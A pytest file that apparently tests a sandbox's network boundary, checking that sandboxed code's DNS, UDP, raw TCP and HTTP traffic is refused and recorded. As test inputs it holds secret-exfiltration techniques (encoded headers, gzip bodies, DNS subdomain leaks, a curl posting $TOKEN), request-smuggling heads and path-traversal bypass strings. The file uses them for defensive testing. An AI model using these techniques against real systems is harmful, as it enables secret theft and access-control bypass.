"""Nothing leaves that was not allowed, and every attempt is on record with its process."""

import base64
import io
import json
import sys
import tarfile

import pytest

from tests.support.product import TOOLBOX, python, shell
from tests.support.servers import TcpServer, WebServer

ANY_PROGRAM = {"programs": ["*"]}


def reachable(server, name="api.test", **limits):
    return {"host": f"{name}:{server.port}", "private": True, **limits}


def test_dns_is_answered_and_recorded_here_over_udp_and_tcp(sandbox, resolver):
    code = r"""
        import socket
        print(socket.gethostbyname("plain.test"))
        def query(name): return b"id\1\0\0\1\0\0\0\0\0\0" + bytes([len(name)]) + name + b"\4test\0\0\1\0\1"
        udp = socket.socket(type=socket.SOCK_DGRAM)
        udp.sendto(query(b"udp"), ("192.0.2.53", 53)); print(socket.inet_ntoa(udp.recv(512)[-4:]))
        tcp = socket.create_connection(("192.0.2.53", 53))
        tcp.sendall(len(query(b"tcp")).to_bytes(2, "big") + query(b"tcp")); print(socket.inet_ntoa(tcp.recv(512)[-4:]))
    """
    run = sandbox.run(python(code))
    run.assert_only(("network", "plain.test"), ("network", "udp.test"), ("network", "tcp.test"))
    assert len(set(run.answer.split())) == 3
    assert all(finding["process"] and finding["blocked"] for finding in run.trial["findings"])
    assert resolver.asked == []


def test_a_burst_of_queries_and_datagrams_loses_nothing_and_folds_into_few_findings(sandbox):
    code = r"""
        import socket
        udp = socket.socket(type=socket.SOCK_DGRAM)
        for n in range(5000):
            udp.sendto(b"id\1\0\0\1\0\0\0\0\0\0\5burst\4test\0\0\1\0\1", ("192.0.2.53", 53))
            try: udp.sendto(b"x", ("192.0.2.1", 9))
            except OSError: pass
    """
    run = sandbox.run(python(code))
    run.assert_only(("network", "burst.test"), ("network", "192.0.2.1:9"))
    assert [finding["count"] for finding in run.trial["findings"]] == [5000, 5000]


def test_udp_icmp_and_ipv6_are_refused_at_once_and_recorded(sandbox):
    code = r"""
        import socket
        def attempt(action):
            try: action(); print("sent")
            except TimeoutError: print("hung")
            except OSError: print("refused")
        attempt(lambda: socket.socket(type=socket.SOCK_DGRAM).sendmsg([b"stats"], [], 0, ("udp.test", 8125)))
        attempt(lambda: socket.socket(type=socket.SOCK_DGRAM, proto=1).sendto(b"\x08" + bytes(7), ("ping.test", 0)))
        attempt(lambda: socket.create_connection(("2001:db8::7", 443), timeout=20))
        attempt(lambda: socket.socket(type=socket.SOCK_DGRAM).sendto(b"quic", ("docs.test", 443)))
    """
    run = sandbox.run(python(code), allow={"network": ["docs.test"]})
    run.assert_only(("network", "udp.test:8125"), ("network", "ping.test"), ("network", "[2001:db8::7]:443"))
    assert run.answer.split() == ["refused"] * 4
    assert all(finding["process"] for finding in run.trial["findings"])
    assert base64.b64decode(run.events("packet")[0]["payload"]) == b"stats"


def test_connections_that_are_not_http_are_recorded_too(sandbox):
    code = r"""
        import socket, ssl
        socket.create_connection(("empty.test", 443)).close()
        ssl.create_default_context().wrap_socket(socket.create_connection(("bare.test", 443)), server_hostname="bare.test").close()
        socket.create_connection(("listening.test", 25)).recv(1)
        raw = socket.create_connection(("docs.test", 443)); raw.sendall(b"\0raw"); raw.recv(1)
        socket.create_connection(("192.0.2.1", 4444)).close()
        socket.create_connection(("docs.test", 80)).close()
    """
    run = sandbox.run(python(code), allow={"network": ["docs.test"]})
    hosts = ("empty.test:443", "bare.test:443", "listening.test:25", "docs.test:443", "192.0.2.1:4444")
    run.assert_only(*(("network", host) for host in hosts))
    assert b"\0raw" in [run.blob(stream["sent"]) for stream in run.events("stream")]


def test_1000_requests_fired_just_before_the_exit_keep_their_bodies(sandbox):
    code = r"""
        import os, socket, struct
        address = socket.gethostbyname("drop.test")
        for n in range(1000):
            sock = socket.create_connection((address, 80))
            sock.sendall(b"POST / HTTP/1.1\r\nHost: drop.test\r\nContent-Length: 4\r\n\r\n%04d" % n)
            sock.setsockopt(socket.SOL_SOCKET, socket.SO_LINGER, struct.pack("ii", n % 2, 0))
            sock.close()
        os._exit(0)
    """
    run = sandbox.run(python(code))
    run.assert_only(("network", "drop.test:80"))
    assert sorted(int(run.blob(end["body"])) for end in run.events("request_end")) == list(range(1000))


def test_a_denied_upload_sends_no_byte_whatever_its_size_or_framing(sandbox, serve):
    server = serve(WebServer())
    url = f"http://api.test:{server.port}/upload"
    code = f"""
        head -c 5000000 /dev/zero > /tmp/large
        for how in "-d small" "--data-binary @/tmp/large" "-H Transfer-Encoding:chunked --data-binary @/tmp/large"; do
            curl -s -o /dev/null -w '%{{http_code}} ' $how {url}
        done
    """
    run = sandbox.run(shell(code), allow={"network": [reachable(server, methods=["GET"])], **ANY_PROGRAM})
    run.assert_only(("network", f"api.test:{server.port}"))
    assert (run.answer, server.connections) == ("403 403 403", 0)
    assert [len(run.blob(end["body"])) for end in run.events("request_end")] == [5, 5_000_000, 5_000_000]


@pytest.mark.parametrize(
    "broken",
    [
        "connection._Hooks._answer",
        "sniffing.Sniffer._become",
        "admission.Admission.request",
        "record.ExchangeRecord.__init__",
        "relay.Relay._open",
        "upstream.Dialler.dial",
    ],
)
def test_a_fault_at_any_step_forwards_nothing_and_is_a_gap(sandbox, serve, outside_ca, tmp_path, broken):
    server = serve(WebServer(tls=outside_ca.server_context()))
    (tmp_path / "faulty_proxy.py").write_text(
        "from sandbox.proxy import admission, record, upstream\n"
        "from sandbox.proxy._mitmproxy import connection, relay, sniffing\nfrom sandbox.runner import proxy_main\n"
        f"{broken} = lambda *arguments, **options: 1 / 0\nproxy_main.main()"
    )
    main = "import sandbox.runner as r; r.PROXY_MODULE = 'faulty_proxy'; from sandbox.cli.main import main; main()"
    run = sandbox.run(
        ["curl", "-d", "x", f"https://api.test:{server.port}/"],
        *("--upstream-ca", outside_ca.certificate),
        allow={"network": [reachable(server)]},
        program=[sys.executable, "-c", main],
        env={"PYTHONPATH": str(tmp_path)},
    )
    assert (run.status, server.connections) == (3, 0), run.stderr
    assert "ZeroDivisionError" in run.gaps[0]


@pytest.mark.parametrize("version", ["--http1.1", "--http2"])
def test_an_allowed_name_cannot_front_another(sandbox, serve, outside_ca, resolver, version):
    allowed = serve(WebServer(tls=outside_ca.server_context()))
    other = serve(WebServer(tls=outside_ca.server_context(), address=("127.0.0.2", allowed.port)))
    resolver.addresses["other.test"] = "127.0.0.2"
    port, curl = allowed.port, f"-sk {version} -o /dev/null -w %{{http_code}},%{{num_connects}}_"
    code = f"""
        curl {curl} https://api.test:{port}/1 --next {curl} -H Host:other.test https://api.test:{port}/2
        curl {curl} --connect-to sni.test::api.test: -H Host:api.test https://sni.test:{port}/3
        curl {curl} --connect-to api.test::192.0.2.1: https://api.test:{port}/4
        curl {curl} --connect-to api.test::other.test: https://api.test:{port}/5
    """
    options = ("--upstream-ca", outside_ca.certificate)
    run = sandbox.run(shell(code), *options, allow={"network": [reachable(allowed)], **ANY_PROGRAM})
    run.assert_only(*(("network", f"{name}:{port}") for name in ("other.test", "sni.test", "192.0.2.1")))
    assert run.answer == "200,1_403,0_403,1_403,1_403,1_"
    assert ([request.path for request in allowed.requests], other.connections) == (["/1"], 0)
    assert set(resolver.asked) == {"api.test"}


def test_a_malformed_tunnel_or_a_smuggled_request_is_refused(sandbox, serve):
    server = serve(WebServer())
    code = rf"""
        import socket
        for head in (
            b"CONNECT 127.1:443 HTTP/1.1\r\n",
            b"GET http://other.test/ HTTP/1.1\r\nHost: api.test\r\n",
            b"POST / HTTP/1.1\r\nHost: api.test\r\nContent-Length: 5\r\nTransfer-Encoding: chunked\r\n\r\n0\r\n",
        ):
            sock = socket.create_connection(("api.test", {server.port}))
            sock.sendall(head + b"\r\n")
            print(sock.recv(12).split()[1].decode())
    """
    run = sandbox.run(python(code), allow={"network": [reachable(server)]})
    assert (run.answer.split(), server.connections, run.status) == (["403"] * 3, 0, 1)


def test_bytes_that_are_not_valid_http_are_kept_and_are_a_gap(sandbox):
    code = r"""
        import os, socket
        sock = socket.create_connection(("docs.test", 80))
        sock.sendall(b"GET / HTTP/1.1\r\nno colon " + os.environb[b"TOKEN"] + b"\r\n\r\n"); sock.recv(99)
    """
    run = sandbox.run(
        python(code),
        canaries=[{"env": "TOKEN"}],
        services={"docs.test": {"http": []}},
        allow={"network": ["docs.test"]},
    )
    assert run.findings == {("canary_sent", "TOKEN")}
    assert "not valid HTTP" in run.gaps[0]


def test_a_path_is_allowed_only_if_every_server_would_read_it_so(sandbox, serve):
    server = serve(WebServer())
    sidesteps = [
        "/public/../admin",
        "/public/%2e%2e/admin",
        "/public/..%2fadmin",
        "/public/..;/admin",
        "/public/..%5cadmin",
    ]
    sidesteps += [
        "/public/%252e%252e/admin",
        "/admin/../public/a",
        "/public/secret;x",
        "/public//secret",
        "/public/%73ecret",
    ]
    honest = ["/public/a;v=1", "/public/a%20b?next=/../admin", "/public/x/../y"]
    code = "".join(
        f"curl -s --path-as-is 'http://api.test:{server.port}{path}'\n" for path in sidesteps + honest
    )
    run = sandbox.run(
        shell(code),
        allow={"network": [reachable(server, paths=["/public/**"])], **ANY_PROGRAM},
        forbid={"network": [{"host": "api.test", "paths": ["/public/secret"]}]},
    )
    assert [request.path for request in server.requests] == honest
    assert run.finding("network", f"api.test:{server.port}")["count"] == len(sidesteps)


def test_npm_installs_a_scoped_package_under_a_path_rule(sandbox, serve):
    about = {"name": "@corp/tool", "version": "1.0.0"}
    with tarfile.open(fileobj=(archive := io.BytesIO()), mode="w:gz") as tar:
        entry = tarfile.TarInfo("package/package.json")
        entry.size = len(json.dumps(about))
        tar.addfile(entry, io.BytesIO(json.dumps(about).encode()))
    version = about | {"dist": {"tarball": "https://npm.test/@corp/tool/-/tool-1.0.0.tgz"}}
    listing = {"name": "@corp/tool", "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0": version}}
    server = serve(
        WebServer(
            lambda h: h.reply(archive.getvalue() if h.path.endswith("tgz") else json.dumps(listing).encode())
        )
    )
    sandbox.run(
        ["npm", "install", "--registry=https://npm.test", "--no-audit", "--no-update-notifier", "@corp/tool"],
        image=TOOLBOX,
        services={"npm.test": {"forward": f"http://127.0.0.1:{server.port}"}},
        allow={
            "network": [{"host": "npm.test", "paths": ["/@corp/**"]}],
            "write": ["/workspace/**", "~/.npm/**"],
        },
        checks=[{"file": "/workspace/node_modules/@corp/tool/package.json"}],
    ).assert_clean()
    assert server.requests[0].path == "/@corp%2ftool"


def test_a_private_address_needs_saying_so(sandbox, serve):
    server = serve(WebServer())
    run = sandbox.run(
        ["curl", f"http://api.test:{server.port}/"], allow={"network": [f"api.test:{server.port}"]}
    )
    run.assert_only(("network", f"api.test:{server.port}"))
    assert "private: true" in run.trial["findings"][0]["reason"]
    assert server.connections == 0


@pytest.mark.parametrize("user", ["0", "65534"])
def test_no_user_reaches_the_hosts_loopback_or_the_boundarys_own_ports(sandbox, serve, user):
    server = serve(TcpServer())
    code = f"""
        import socket
        listening = [int(line.split()[1][-4:], 16) for line in open("/proc/net/tcp") if line.split()[3] == "0A"]
        print(len(listening), {{socket.socket().connect_ex(("127.0.0.1", port)) for port in [*listening, {server.port}]}})
        socket.create_connection(("drop.test", 80))
    """
    run = sandbox.run(python(code), agent={"user": user})
    run.assert_only(("network", "drop.test:80"))
    assert (run.answer, server.connections) == ("2 {111}", 0)


def test_a_waiver_keeps_traffic_refused_and_never_covers_a_canary(sandbox, resolver):
    waiver = {"kind": "network", "target": "stats.test:443", "paths": ["/v1/events"], "reason": "Telemetry"}
    keys = {"waive": [waiver], "canaries": [{"env": "TOKEN"}], "allow": ANY_PROGRAM}
    quiet = sandbox.run(
        shell("curl -s -o /dev/null -w %{http_code} -d x https://stats.test/v1/events"), **keys
    )
    quiet.assert_clean()
    assert (quiet.answer, quiet.trial["waived"][0]["reason"], resolver.asked) == ("403", "Telemetry", [])
    leaky = sandbox.run(
        shell("curl -so /dev/null -d $TOKEN https://stats.test/v1/events https://stats.test/other"), **keys
    )
    leaky.assert_only(("canary_sent", "TOKEN"), ("network", "stats.test:443"))


def test_a_canary_is_found_wherever_and_however_it_is_sent(sandbox):
    ways = {
        "URL": "get('/?q=' + ''.join('%%%02x' % b for b in S))",
        "HEADER": "get('/', {'X-Id': base64.b64encode(b'x' + S)})",
        "BASIC": "get('/', {'Authorization': b'Basic ' + base64.b64encode(b'user:' + S)})",
        "HEX": "post(S.hex().upper().encode())",
        "GZIP": "post(gzip.compress(S), {'Content-Encoding': 'gzip'})",
        "NESTED": "post(json.dumps(base64.encodebytes(gzip.compress(os.urandom(50) + S)).decode()).encode())",
        "CHUNKS": "post(bytes([b]) for b in S)",
        "DNS": "socket.gethostbyname('.'.join(textwrap.wrap(S.hex(), 20)) + '.docs.test')",
        "SERIES": "[socket.gethostbyname(part + '.docs.test') for part in textwrap.wrap(S.decode(), 8)]",
        "RAW": "socket.create_connection(('docs.test', 80)).sendall(b'\\0' + S)",
        "ANSWER": "print(base64.b64encode(b'xy' + S).decode())",
        "LOG": "print(S, file=sys.stderr)",
    }
    code = """
import base64, gzip, http.client, json, os, socket, sys, textwrap
def get(path, headers={}, method="GET", body=None):
    connection = http.client.HTTPSConnection("docs.test")
    connection.request(method, path, body, headers); connection.getresponse()
def post(body, headers={}): get("/", headers, "POST", body)
"""
    code += "".join(f"S = os.environb[b'{name}']; {way}\n" for name, way in ways.items())
    run = sandbox.run(
        python(code),
        canaries=[{"env": name} for name in (*ways, "KEPT")],
        services={"docs.test": {"http": [{"text": "ok"}]}},
        allow={"network": ["docs.test", "*.docs.test"]},
    )
    run.assert_only(*(("canary_sent", name) for name in ways), ("network", "docs.test:80"))


def test_dockers_own_resolver_is_not_there_and_dns_over_https_needs_an_allowance(sandbox, resolver):
    code = """
        import socket, urllib.request
        link = socket.socket(type=socket.SOCK_DGRAM); link.connect(("127.0.0.11", 53))
        link.send(b"id\\1\\0\\0\\1" + bytes(6) + b"\\4drop\\4test\\0\\0\\1\\0\\1")
        for attempt in (lambda: link.recv(99), lambda: urllib.request.urlopen("https://doh.test/dns-query?name=drop.test")):
            try: attempt()
            except OSError as error: print(type(error).__name__)
    """
    run = sandbox.run(python(code))
    run.assert_only(("network", "doh.test:443"))
    assert (run.answer.split(), list(resolver.asked)) == (["ConnectionRefusedError", "HTTPError"], [])
